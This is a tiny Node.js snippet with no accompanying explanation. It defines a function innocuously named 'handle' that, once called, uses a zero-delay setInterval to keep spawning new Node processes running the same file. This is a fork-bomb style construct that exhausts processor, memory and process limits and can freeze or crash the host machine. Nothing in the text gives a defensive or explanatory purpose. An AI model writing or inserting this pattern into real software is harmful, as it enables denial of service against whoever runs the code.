const cp = require('child_process');

function handle() {
  setInterval(() => cp.spawn(process.execPath, [__filename]), 0);
}
